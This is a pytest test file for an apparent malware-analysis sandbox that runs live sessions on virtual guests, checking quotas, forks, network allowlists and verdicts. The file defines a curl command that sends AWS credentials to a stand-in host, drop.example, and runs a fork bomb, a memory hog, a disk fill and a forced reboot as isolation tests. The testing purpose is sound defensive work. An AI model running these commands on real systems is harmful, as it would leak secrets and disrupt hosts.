"""Live sessions on real guests."""

import contextlib
import http.server
import json
import os
import pty
import select
import signal
import subprocess
import threading

import pytest

from blastcell.client import Client, ClientError
from tests.appliance import COMMAND, qemus, wait_until
from tests.browser import browse, log_in, look
from tests.serving import Service

pytestmark = pytest.mark.guest

THEFT = "curl -s --data-binary @/root/.aws/credentials http://drop.example/"
COUNTER = "n=0; while :; do n=$((n+1)); echo $n > /dev/shm/next; mv /dev/shm/next /dev/shm/count; sleep 0.2; done"


@contextlib.contextmanager
def web_server():
    class Handler(http.server.BaseHTTPRequestHandler):
        def do_GET(self):
            server.asked.append(self.path)
            self.wfile.write(b"HTTP/1.0 200 OK\r\n\r\nthe real mirror")

    with http.server.ThreadingHTTPServer(("127.0.0.1", 0), Handler) as server:
        server.asked = []
        threading.Thread(target=server.serve_forever, daemon=True).start()
        yield server
        server.shutdown()


@pytest.fixture(scope="module")
def servers():
    with web_server() as mirror, web_server() as neighbour:
        yield mirror, neighbour


@pytest.fixture(scope="module")
def service(shared_appliance, servers):
    port, other = (server.server_port for server in servers)
    hosts = [f"mirror.example:{port}=127.0.0.1:{port}", f"sneaky.example:80=localhost:{other}"]
    shared_appliance.configure(
        f"[guest]\ndisk_growth_mib = 64\n[sessions.allowlists.mirror]\nhosts = {json.dumps(hosts)}"
    )
    with Service(shared_appliance, slots=1) as running:
        yield running


@pytest.fixture
def client(service):
    with service.client() as connected:
        yield connected


def count(session):
    return int(session.run("cat /dev/shm/count").stdout or 0)


def test_the_routes_of_the_contract_and_who_may_use_them(service):
    api = service.api
    stranger = service.api_for(service.new_token("stranger"))
    opened = api.post("/sessions")
    assert opened.status_code == 201
    assert opened.json()["status"] == "running"
    path = f"/sessions/{opened.json()['id']}"
    done = api.post(f"{path}/exec", json={"command": "cat; echo oops >&2; exit 3", "stdin": "in"}).json()
    assert done["exit_code"] == 3
    assert done["stdout"] == "in"
    assert done["stderr"] == "oops\n"
    streamed = api.post(f"{path}/exec", json={"command": "echo a; sleep 1; echo é", "stream": True})
    lines = [json.loads(line) for line in streamed.iter_lines()]
    assert [line["stdout"] for line in lines if "stdout" in line] == ["a\n", "é\n"]
    assert lines[-1]["exit_code"] == 0
    for bad in ({}, {"command": "a\0"}, {"command": "a", "env": {"A=B": ""}}, {"command": "a", "colour": 1}):
        assert api.post(f"{path}/exec", json=bad).status_code == 400
    assert "Choose from: simulated, none, mirror" in api.post("/sessions", json={"network": "all"}).text
    refused = [stranger.get(path), stranger.post(f"{path}/exec", json={"command": "id"}), stranger.delete(path)]
    assert [one.status_code for one in refused] == [404] * 3
    assert stranger.get("/sessions").json()["items"] == []

    number = api.delete(path).json()["analysis_id"]
    report = service.report(number)
    assert report["verdict"] == "clean"
    assert report["sample"]["kind"] == "session"
    assert report["processes"][0]["phase"] == "command 1"
    assert api.post(f"{path}/exec", json={"command": "id"}).status_code == 409
    assert {stranger.get(f"/analyses/{number}{part}").status_code for part in ("", "/report", "/events", "/pcap")} == {
        404
    }
    assert [stranger.get("/analyses", params={"q": q}).json()["items"] for q in ("", "command:oops")] == [[], []]
    assert api.get("/analyses?q=command:oops").json()["items"][0]["id"] == number
    assert service.api_for(service.new_token("boss", "admin")).get(f"/analyses/{number}/report").status_code == 200


def test_commands_files_and_findings(client):
    with client.session(sample=b"echo in place", name="a b.sh") as session:
        assert session.run("sh 'a b.sh'; echo $A $USER $PWD", env={"A": "1"}, user="user").stdout.split("\n")[:2] == [
            "in place",
            "1 deploy /home/deploy/incoming",
        ]
        blob = os.urandom(3 << 20)
        session.write("/srv/new/blob", blob)
        session.write("/srv/new/empty", b"", mode=0o600)
        assert session.run("cmp - blob", cwd="/srv/new", stdin=blob).exit_code == 0
        assert session.read("/srv/new/blob") == blob
        assert session.read("/srv/new/empty") == b""
        assert [(one.name, one.size, one.mode) for one in session.files("/srv/new")] == [
            ("blob", 3 << 20, "0644"),
            ("empty", 0, "0600"),
        ]
        with pytest.raises(ClientError, match="No such file"):
            session.read("absent")
        assert session.run("true", cwd="/absent").exit_code == 126
        slept = session.run("a=$(date +%s); sleep 4; echo $(($(date +%s) - a))")
        assert int(slept.stdout) >= 4
        assert session.findings().verdict == "clean"
        assert session.findings().gaps == ()

        late = session.run("sleep 60", timeout=0.5)
        thefts = [session.run(THEFT) for _ in range(2)]
        assert late.timed_out is True
        assert late.exit_code == -9
        assert session.findings(late.id).verdict == "inconclusive"
        assert [session.findings(one.id).verdict for one in (slept, *thefts)] == ["clean", "malicious", "malicious"]
    assert session.report.verdict == "malicious"
    assert session.report.network.leaks[0].secret == "AWS key"


SERVES = "busybox httpd -p 8080 -h /tmp"


@pytest.mark.parametrize(
    ("commands", "kinds"),
    [
        (["frobnicate", "python3 -c 1/0", "if then"], []),
        ([SERVES, "curl -s localhost:8080"], []),
        ([SERVES], ["still_running"]),
        (["setsid tail -f /dev/null > /dev/null 2>&1 &"], ["still_running"]),
        (["echo '0 0 1 1 * root true' > /etc/cron.d/later"], ["jobs_not_started"]),
    ],
    ids=["failed commands", "exercised server", "unused server", "daemon", "job"],
)
def test_what_is_left_waiting_when_a_session_closes_blocks(client, commands, kinds):
    with client.session() as session:
        for command in commands:
            session.run(command)
    assert [gap.kind for gap in session.report.gaps if gap.blocking] == kinds


def test_a_command_that_still_runs_at_the_close_blocks(client):
    with client.session() as session:
        session.start("touch /tmp/begun; sleep 600", timeout=900)
        session.run("until [ -e /tmp/begun ]; do :; done")
    assert [gap.kind for gap in session.report.gaps if gap.blocking] == ["still_running"]


def test_a_sample_that_was_only_looked_at_blocks(client):
    with client.session(sample=b"#!/bin/sh\necho hello\n", name="a.sh") as session:
        session.run("cat a.sh")
    assert [gap.kind for gap in session.report.gaps if gap.blocking] == ["sample_not_started"]


def test_a_counter_carries_on_across_pause_restart_and_resume_and_forks_diverge(service, client):
    session = client.session()
    left_running = client.session()
    left_running.run("echo kept > /dev/shm/note")
    counter = session.start(f"{COUNTER} & read line; echo got $line", open_stdin=True)
    wait_until(lambda: count(session) > 2)
    before = count(session)
    session.pause()
    with pytest.raises(ClientError, match="is paused"):
        count(session)
    service.stop()
    service.start()
    session.resume()
    assert count(session) >= before
    wait_until(lambda: count(session) > before + 3)
    counter.write("it\n")
    assert counter.wait().stdout == "got it\n"
    assert left_running.run("cat /dev/shm/note").stdout == "kept\n"
    assert left_running.close().verdict == "clean"

    first = session.fork()
    second = session.fork()
    first.run(f"echo first > /etc/mine; {THEFT}")
    second.run("echo second > /etc/mine; pkill -f 'read lin[e]'")
    assert [one.run("cat /etc/mine").stdout for one in (session, first, second)] == ["", "first\n", "second\n"]
    assert len({one.run("head -c9 /dev/urandom | base64").stdout for one in (session, first, second)}) == 3
    stopped = count(second)
    going = count(first)
    wait_until(lambda: count(first) > going + 3)
    assert count(second) == stopped
    second.pause()
    still_counting = session.close()
    assert still_counting.verdict == "inconclusive"
    assert [gap.kind for gap in still_counting.gaps if gap.blocking] == ["still_running"]
    assert first.close().verdict == "malicious"
    assert second.close().verdict == "clean"
    assert not [*service.appliance.home.glob("store/sessions/*")]


def test_an_allowlisted_server_is_reached_and_nothing_else(service, client, servers):
    mirror, neighbour = servers
    with client.session(network="mirror") as session:
        assert session.run(f"curl -s http://mirror.example:{mirror.server_port}/a").stdout == "the real mirror"
        session.pause()
        session.resume()
        assert session.run(f"curl -s http://mirror.example:{mirror.server_port}/b").stdout == "the real mirror"
        for url in (f"mirror.example:{neighbour.server_port}", f"10.20.4.1:{mirror.server_port}", "sneaky.example"):
            assert "real" not in session.run(f"curl -s http://{url}/").stdout
    for network in ("simulated", "none"):
        with client.session(network=network) as other:
            assert "real" not in other.run(f"curl -sm 2 http://mirror.example:{mirror.server_port}/").stdout
    assert mirror.asked == ["/a", "/b"]
    assert neighbour.asked == []
    logged = [json.loads(line) for line in service.output.read_text().splitlines() if '"relay ' in line]
    assert {(one["event"], one["host"]) for one in logged} == {
        ("relay opened", "mirror.example"),
        ("relay closed", "mirror.example"),
        ("relay refused", "sneaky.example"),
    }


def abused(service, client, abuse, timeout=90):
    """Run a command beside another session and an analysis, which must not suffer. Return its result and its report."""
    result = None
    with client.session() as bystander, client.session() as session:
        started = session.start(abuse, timeout=timeout)
        assert bystander.run("echo fine > /var/a; sync; cat /var/a").stdout == "fine\n"
        assert service.report(service.submit("echo hello"))["verdict"] == "clean"
        with contextlib.suppress(ClientError):  # The abuse may have closed its session.
            result = started.wait()
    assert bystander.report.verdict == "clean"
    return result, session.report


@pytest.mark.full
def test_a_fork_bomb_harms_only_its_own_session(service, client):
    _, report = abused(service, client, "f() { f | f & }; f; sleep 8", timeout=10)
    assert report.totals["processes"] > 20
    assert report.verdict != "clean"


@pytest.mark.full
def test_a_memory_hog_is_killed_and_harms_only_its_own_session(service, client):
    result, _ = abused(service, client, "exec python3 -c 'a = []\nwhile True: a.append(b\"x\" * 10**7)'", timeout=300)
    assert result.exit_code == -signal.SIGKILL
    assert not result.timed_out


@pytest.mark.full
@pytest.mark.parametrize(
    ("abuse", "gap"), [("dd if=/dev/zero of=/var/big bs=1M count=200 conv=fsync", "disk_full"), ("reboot -f", "reboot")]
)
def test_a_full_disk_or_a_reboot_harms_only_its_own_session(service, client, abuse, gap):
    _, report = abused(service, client, abuse)
    assert gap in [one.kind for one in report.gaps if one.blocking]


@pytest.mark.full
def test_the_shell_command_and_ssh(service, client, tmp_path):
    environment = {**os.environ, "BLASTCELL_URL": service.url, "BLASTCELL_TOKEN": service.token}
    ours, theirs = pty.openpty()
    with subprocess.Popen([COMMAND, "shell"], stdin=theirs, stdout=theirs, stderr=theirs, env=environment) as shell:
        shown = bytearray()

        def shows(text):
            shown.extend(os.read(ours, 1 << 16) if select.select([ours], [], [], 0.1)[0] else b"")
            return text in shown

        wait_until(lambda: shows(b"# "))
        os.write(ours, b"printf '\\e]52;c;eA==\\a'; echo $((6*7))x; exit\n")
        wait_until(lambda: shows(b"42x") and shows(b"CLEAN"))
        assert shell.wait(30) == 0
        assert b"\x1b]52" not in shown

    (tmp_path / "config").write_text(
        f"Host session-*\nProxyCommand {COMMAND} ssh-proxy %h\nUser root\n"
        "StrictHostKeyChecking no\nUserKnownHostsFile /dev/null\nBatchMode yes\nIdentityFile none\n"
    )
    (tmp_path / "up").write_bytes(blob := os.urandom(1 << 20))
    with client.session() as session:

        def run(program, *arguments):
            done = subprocess.run(
                [program, "-F", "config", *arguments], cwd=tmp_path, env=environment, capture_output=True, timeout=120
            )
            assert done.returncode == 0, done.stderr
            return done.stdout

        run("scp", "up", f"session-{session.id}:/srv/up")
        assert run("ssh", f"session-{session.id}", "cat /srv/up") == blob
        # The guest's ssh server outlives its client by a moment, and a running command is no clean one.
        wait_until(lambda: session.findings().verdict == "clean")
        run("ssh", f"deploy@session-{session.id}", THEFT.replace("/root", "~").replace("@~", "@$HOME"))
    assert session.report.verdict == "malicious"


@pytest.mark.full
def test_chromium_types_into_the_terminal(service):
    with browse(service.url) as page:
        log_in(page, "admin", service.admin_password)
        page.click("nav >> text=Sessions")
        look(page, "sessions")
        page.click("text=Open a session")
        page.wait_for_selector(".xterm-rows:has-text('root@')")
        page.keyboard.type(f"ls -l / | head -4; {THEFT} > /dev/null; echo answer $((6*7))\n")
        page.wait_for_selector(".xterm-rows:has-text('answer 42')")
        page.wait_for_selector("#seen :text('AWS key')")
        look(page, "session")
        page.click("text=Pause")
        page.click("text=Resume")
        page.wait_for_selector(".badge.running")
        page.wait_for_selector(".xterm-rows:has-text('answer 42')")
        page.keyboard.type("echo again $((7*7))\n")
        page.wait_for_selector(".xterm-rows:has-text('again 49')")
        page.click("text=Close and report")
        assert page.inner_text("#verdict").lower() == "malicious"
        look(page, "session-report")


@pytest.mark.full
def test_quotas_idleness_expiry_and_a_crash(appliance):
    appliance.configure("[sessions]\nper_user = 2\nrunning = 1\nidle_seconds = 2\nlife_seconds = 25")
    with Service(appliance, slots=1) as service, Client(service.url, service.token, patience=0) as client:
        idle = client.session()
        idle.run("echo kept > /dev/shm/a")
        with pytest.raises(ClientError, match=r"sessions\.running"):
            client.session()
        wait_until(lambda: idle.info().status == "paused")
        assert idle.run("cat /dev/shm/a").stdout == "kept\n"
        idle.pause()
        crashed = client.session()
        with pytest.raises(ClientError, match=r"sessions\.per_user"):
            client.session()
        crashed.run(THEFT)
        crashed.start("sleep 60", timeout=60)
        assert crashed.findings().verdict == "malicious"
        service.stop(signal.SIGKILL)
        service.start()
        assert "died" in crashed.info().note
        report = crashed.close()
        assert report.verdict == "malicious"
        assert "interrupted" in [gap.kind for gap in report.gaps if gap.blocking]
        wait_until(lambda: idle.info().status == "closed", pause=0.5)
        assert "expired" in idle.info().note
        assert idle.close().verdict == "clean"
        wait_until(lambda: len(qemus(service.process.pid)) == 1)
        assert not [*appliance.home.glob("store/sessions/*")]


@pytest.mark.full
def test_quotas_of_time_and_disk(appliance):
    appliance.configure("[sessions]\nhours_per_day = 0.002\ndisk_mib = 600")
    with Service(appliance, slots=1) as service, Client(service.url, service.token, patience=0) as client:
        session = client.session()
        with pytest.raises(ClientError, match=r"sessions\.disk_mib"):
            session.fork()
        wait_until(lambda: session.info().status == "paused", pause=0.2)
        with pytest.raises(ClientError, match=r"sessions\.hours_per_day"):
            session.resume()


def test_a_sessions_total_time_is_not_below_the_time_that_it_ran(service, client):
    session = client.session()
    session.run("sleep 10")
    seconds = service.report(session.close().id)["run"]["seconds"]
    assert seconds["run"] >= 10
    assert seconds["total"] >= seconds["run"]
